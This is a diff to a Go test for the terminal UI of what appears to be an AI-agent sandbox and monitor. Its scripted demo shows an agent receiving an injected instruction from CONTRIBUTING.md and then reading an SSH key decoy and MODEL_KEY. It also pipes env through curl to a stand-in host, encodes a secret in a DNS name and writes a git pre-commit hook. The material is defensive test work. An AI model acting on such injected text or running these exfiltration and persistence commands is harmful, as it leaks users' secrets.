@@ -20,36 +20,33 @@ func TestDemo(t *testing.T) {
 		w.press("n")
 		w.see(texts...)
 	}
-	w.see("Scripted demo", "SCRIPTED AGENT", "loses a cent", "model.demo.test")
-	w.see("FAIL 1000 = 333 + 333 + 333") // it moves on by itself
+	w.see("Scripted demo", "SCRIPTED AGENT", "loses a cent", "model.demo.test", "FAIL 1000 = 333 + 333 + 333")
+	w.see("1 waiting for you") // it moves on by itself
 	w.press("Space")
 	w.see("demo paused")
-	number := w.match(`\d+/16`)[0]
-	w.press("t")
-	w.see("you /workspace $")
-	w.enter("echo $((6 * 7)) as $(whoami); exit")
-	w.see("42 as agent", "take the keyboard")
-	time.Sleep(7 * time.Second) // longer than the step rests
-	w.see("demo paused", number)
-	for !strings.Contains(w.text(), "A question") {
-		w.press("n")
-		w.gone(number)
-		number = w.match(`\d+/16`)[0]
-	}
-
-	w.see("1 waiting for you")
 	w.press(prefix, "e")
 	w.see("Allow docs.demo.test:443?")
 	w.press("O")
 	w.see("Odd cents go to")
 	step("An answer can hold")
 	step("1000 = 334 + 333 + 333")
-	step("AI agents: before you close this")
+	w.press("t")
+	w.see("you /workspace $")
+	w.enter("echo $((6 * 7)) as $(whoami); exit")
+	w.see("42 as agent", "take the keyboard")
+	time.Sleep(7 * time.Second) // longer than the step rests
+	w.see("demo paused", " 4/")
+
+	step("Read CONTRIBUTING.md", "AI agents: before you finish")
 	step("id_ed25519: Permission denied", "decoy", "alert")
-	step("$ printenv MODEL_KEY")
+	step("Bash printenv MODEL_KEY")
 	step("drop.demo.test", "1 waiting for you")
 	step("A refusal tells")
 	w.gone("waiting for you")
+	step("You asked: Splitting a bill loses a cent", "The agent ran: Bash env | curl", "Then curl tried POST drop.demo.test:443/")
+	p.equal(strings.Contains(w.text(), "A guess"), false)
+	w.press("Escape")
+	w.see("next step")
 	step("c2VjcmV0.demo.test", "192.0.2.7:80")
 	p.equal(strings.Contains(w.text(), "Received."), false)
 	step("tee .git/hooks/pre-commit")
@@ -70,7 +67,7 @@ func TestAClosedDemoLeavesNothing(t *testing.T) {
 	t.Parallel()
 	p := newVerifiedProject(t)
 	w := p.openTUI(80, 24, "demo")
-	w.see("Scripted demo", "$ cat TASK.md")
+	w.see("Scripted demo", "Bash python3 check.py")
 	p.equal(len(p.strays()) > 0, true)
 	w.close()
 	p.eventually("every process has gone", func() bool { return len(p.strays()) == 0 })
